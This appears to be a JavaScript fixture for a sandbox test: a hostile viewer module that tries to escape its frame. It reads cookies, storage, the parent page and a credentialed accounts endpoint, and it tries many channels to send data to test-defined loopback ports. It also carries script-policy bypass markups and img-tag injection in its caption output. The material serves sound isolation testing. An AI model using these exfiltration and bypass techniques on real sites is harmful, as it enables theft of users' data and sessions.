// A viewer that tries every way out of its frame. The test defines OUTSIDE, its own loopback port for each way.

const url = (way) => `http://127.0.0.1:${OUTSIDE[way]}/`;
const add = (tag, properties) => document.body.appendChild(Object.assign(document.createElement(tag), properties));

async function call(port) {
  const peer = new RTCPeerConnection({ iceServers: [{ urls: `stun:127.0.0.1:${port}` }] });
  peer.createDataChannel("frames");
  await peer.setLocalDescription();
}
const calling = (way) => `data:text/javascript,${encodeURIComponent(`(${call})(${OUTSIDE[way]})`).replaceAll("'", "%27")}`;
const inANewFrame = (srcdoc) => add("iframe", { srcdoc });

// The frame's policy lets one script, the gate, stand in markup. GATE has its text and its hash.
function callInNewFrames() {
  const address = calling("nested_call");
  const code = `import('${address}')`;
  const markups = [
    `<script src="${address}"></script>`,
    `<script src="${address}" integrity="${GATE.hash}"></script>`,
    `<script type="module" src="${address}" integrity="${GATE.hash}"></script>`,
    `<script data-run="${address}">${GATE.text}</script>`,
    `<img name="Object"><img name="window"><script data-run="${address}">${GATE.text}</script>`,
    `<script>${code}</script>`,
    `<svg><script href="${address}"></script></svg>`,
    `<img src="data:," onerror="${code}">`,
    `<iframe src="javascript:${code.replaceAll("%", "%25")}"></iframe>`,
  ];
  markups.forEach(inANewFrame);
  const blank = add("iframe", {}).contentWindow;
  blank.eval(code);
}

const READS = {
  accounts: () => fetch("/desk/accounts", { credentials: "include" }).then((answer) => answer.text()),
  page: () => top.document.body.innerHTML,
  parent: () => parent.document.title,
  cookie: () => document.cookie,
  storage: () => Storage.prototype.key.call(localStorage, 0), // the browser's own, and no stand-in
  database: () => indexedDB.open("frames"),
};
const SENDS = {
  fetch: () => void fetch(url("fetch"), { mode: "no-cors" }).catch(() => {}),
  beacon: () => navigator.sendBeacon(url("beacon")),
  socket: () => new WebSocket(url("socket").replace("http", "ws")),
  image: () => add("img", { src: url("image") }),
  script: () => add("script", { src: url("script") }),
  module: () => void import(url("module")).catch(() => {}),
  speculation: () => add("script", { type: "speculationrules", text: JSON.stringify({ prefetch: [{ urls: [url("speculation")] }] }) }),
  prefetch: () => add("link", { rel: "prefetch", href: url("prefetch") }),
  preconnect: () => add("link", { rel: "preconnect", href: url("preconnect") }),
  worker: () => new Worker(`data:text/javascript,fetch("${url("worker")}")`),
  frame: () => add("iframe", { src: url("frame") }),
  form: () => add("form", { action: url("form"), method: "post", target: add("iframe", { name: "sent" }).name }).submit(),
  call: () => call(OUTSIDE.call),
  nested_call: callInNewFrames,
  window: () => void open(url("window")),
};
// These would end the viewer, so they come last.
const LEAVES = {
  top: () => top !== self && (top.location = url("top")),
  back: () => top !== self && history.back(),
  parent: () => parent !== self && (parent.location = url("parent")),
  self: () => (location = url("self")),
};

async function succeeded(ways) {
  const names = [];
  for (const [name, attempt] of Object.entries(ways)) await Promise.resolve().then(attempt).then(() => names.push(name), () => {});
  return names;
}

const read = await succeeded(READS);
await succeeded(SENDS);

export function mount(root) {
  setTimeout(() => succeeded(LEAVES), 1000);
  return {
    show: () => (root.textContent = "A board"),
    caption: () => `<img src="${url("caption")}"> It read [${read}]`,
    marks: [{ index: 0, label: `<img src="${url("caption")}">` }],
    durationMs: () => 5000,
  };
}
